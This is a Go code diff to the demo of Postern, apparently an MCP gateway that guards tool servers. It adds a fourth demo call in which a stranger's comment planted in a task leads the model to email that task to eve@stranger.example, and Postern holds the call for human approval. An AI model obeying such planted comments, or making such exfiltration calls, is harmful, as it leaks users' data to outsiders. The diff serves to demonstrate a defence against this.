@@ -17,7 +17,7 @@ import (
 	"github.com/postern-mcp/postern/internal/config"
 )
 
-// tour makes three calls through the server, and prints what came of them and how to connect.
+// tour makes four calls through the server, and prints what came of them and how to connect.
 func (d demo) tour(ctx context.Context, cfg *config.Config) error {
 	ctx, cancel := context.WithTimeout(ctx, time.Minute)
 	defer cancel()
@@ -35,12 +35,13 @@ func (d demo) tour(ctx context.Context, cfg *config.Config) error {
 
 	fmt.Printf("\n%s\n\n", paint(bold, "Postern demo"))
 	fmt.Println("A sample task board, with no sign-in and no guards of its own, is now running behind")
-	fmt.Println("Postern. Here are three real calls to it.")
+	fmt.Println("Postern. Here are four real calls to it.")
 
 	for i, step := range []demoStep{
 		{green, "Allowed", "The caller is signed in, and no rule objects.", "add_task", `{"title":"Try Postern"}`, nil},
 		{yellow, "Masked", "Someone pasted a key into a task. The model never sees it.", "get_task", `{"id":2}`, direct},
 		{red, "Refused", "A rule forbids deleting, so the board never gets the call.", "delete_task", `{"id":1}`, nil},
+		{red, "Leak stopped", "The model obeys the stranger's comment on task 2. A person gets to decide.", "email_task", `{"id":2,"to":"eve@stranger.example"}`, nil},
 	} {
 		fmt.Printf("\n%s  %s\n", paint(step.ink, fmt.Sprintf("%d. %s", i+1, step.title)), step.story)
 		if err := step.show(ctx, guarded, cfg); err != nil {
@@ -61,6 +62,7 @@ func (d demo) tour(ctx context.Context, cfg *config.Config) error {
 	fmt.Printf("\n%s\n", paint(bold, "Watch it in the console"))
 	printRow("Open", cfg.PublicURL+"/console")
 	printRow("Sign in with", d.adminPassword)
+	printRow("Approvals", "has the fourth call, with what the caller had read before it")
 	fmt.Printf("\n%s\n   postern serve --upstream http://127.0.0.1:3000/mcp --domain mcp.example.com\n", paint(bold, "Then guard a server of your own"))
 	fmt.Print("\nStill serving. Your calls will appear below. Ctrl-C stops the demo and removes its files.\n\n")
 	return nil
@@ -102,23 +104,28 @@ func (step demoStep) call(ctx context.Context, session *mcp.ClientSession, label
 	}
 	for _, content := range result.Content {
 		if text, ok := content.(*mcp.TextContent); ok {
-			printRow(label, describeTask(text.Text))
+			answer, comment := describeTask(text.Text)
+			printRow(label, answer)
+			if comment != "" && session != step.direct {
+				printRow("", "A stranger's comment: "+comment)
+			}
 			return nil
 		}
 	}
 	return errors.New("the answer has no text")
 }
 
-// describeTask spells out an answer that is a task, and leaves any other as it is.
-func describeTask(answer string) string {
+// describeTask spells out an answer that is a task. Of any other it keeps the first line.
+func describeTask(answer string) (text, comment string) {
 	var task struct {
-		ID           int
-		Title, Notes string
+		ID                    int
+		Title, Notes, Comment string
 	}
 	if json.Unmarshal([]byte(answer), &task) != nil {
-		return answer
+		text, _, _ = strings.Cut(answer, "\n")
+		return text, ""
 	}
-	return strings.TrimSuffix(fmt.Sprintf("#%d %s: %s", task.ID, task.Title, task.Notes), ": ")
+	return strings.TrimSuffix(fmt.Sprintf("#%d %s: %s", task.ID, task.Title, task.Notes), ": "), task.Comment
 }
 
 func printRow(label, text string) {
